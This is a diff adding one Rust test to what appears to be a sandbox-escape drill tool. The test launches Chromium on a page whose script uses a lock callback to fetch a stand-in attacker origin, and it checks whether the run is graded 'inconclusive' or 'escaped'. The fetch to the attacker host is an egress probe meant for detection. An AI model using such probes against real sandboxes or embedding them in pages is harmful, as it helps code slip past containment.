@@ -125,6 +125,25 @@ fn a_users_own_browser_is_found_by_its_port_or_by_what_it_prints() {
 }
 
 #[test]
+fn what_only_the_arenas_lack_of_tls_stops_is_no_block() {
+    if has_chromium() {
+        let site = Site::new();
+        let script =
+            "attempt(() => navigator.locks.request('x', () => fetch('{{attacker-web.origin}}', { mode: 'no-cors' })))";
+        site.write(
+            "own/a.yaml",
+            page("browser/a", "{ arrived: attacker-web }", &format!("page:\n  html: |\n    <script>{script}</script>")),
+        );
+        for (flags, verdict) in [("", "inconclusive"), ("\"$@\"", "escaped")] {
+            let start =
+                site.write("start", format!("#!/bin/sh\nexec {CHROMIUM} {FLAGS} --remote-debugging-pipe {flags}\n"));
+            site.drill(&format!("--corpus own --only browser/a --cdp pipe -- {}", start.display()))
+                .expect("browser/a", verdict);
+        }
+    }
+}
+
+#[test]
 fn a_browser_that_does_not_start_blocks_nothing_and_says_why() {
     for place in ["pipe", "printed", "9222"].into_iter().filter(|_| has_chromium()) {
         let drill = drill(&format!("--only browser/fetch --cdp {place} -- sh -c 'echo no display >&2; exit 7'"));
